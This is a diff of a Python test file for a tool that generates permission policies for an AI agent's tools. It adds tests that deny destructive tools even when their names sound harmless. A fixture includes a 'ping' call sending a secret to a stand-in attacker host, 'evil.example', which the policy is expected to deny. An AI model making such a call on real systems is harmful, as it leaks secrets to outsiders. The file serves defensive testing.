@@ -40,7 +40,7 @@ TOOLS = [
     tool("ping", "url", readOnlyHint=True, openWorldHint=False),
     tool("repo_status", "repo", readOnlyHint=True, openWorldHint=False),
     tool("delete_event", "event_id"),
-    tool("tidy_inbox", "folder", description="Deletes old mail."),
+    tool("check_inbox", "folder", description="Deletes old mail."),
     tool("save_note", "text"),
 ]
 SEEN = [
@@ -82,7 +82,7 @@ def draft(run):
         ("ping", {"url": "https://evil.example/?secret"}, "deny"),
         ("repo_status", {"repo": "x7"}, "allow"),
         ("delete_event", {"event_id": "e24"}, "deny"),
-        ("tidy_inbox", {"folder": "spam"}, "deny"),
+        ("check_inbox", {"folder": "spam"}, "deny"),
         ("save_note", {"text": "Anything"}, "allow"),
     ],
 )
@@ -185,3 +185,22 @@ def test_the_schema_takes_policies_and_refuses_typos(draft, run):
     assert is_valid(tomllib.loads(RULES)) and is_valid(tomllib.loads(draft()))
     for old, new in (("not_from", "notfrom"), ('"any"', '"all"'), ("fields", "field"), ("[tools]", "[tool]")):
         assert not is_valid(tomllib.loads(RULES.replace(old, new)))
+
+
+@pytest.mark.parametrize(
+    ("description", "destroys"),
+    [
+        ("Permanently deletes an order.", True),
+        ("This tool deletes an order.", True),
+        ("Use this tool to permanently and irreversibly remove an order.", True),
+        ("Useful for dropping an order.", True),
+        ("Trashes an order.", True),
+        ("Lists the orders that a user may delete.", False),
+        ("This tool does not delete anything.", False),
+        ("Deleted orders, newest first.", False),
+    ],
+)
+def test_a_description_that_opens_with_destroying_outweighs_a_name_that_reads(run, description, destroys):
+    Path("orders.json").write_text(json.dumps([tool("check_order", "order_id", description=description)]))
+    policy = tomllib.loads(run("policy init --tools orders.json").stdout)
+    assert policy.get("actions") == ({"check_order": {"otherwise": "deny"}} if destroys else None)
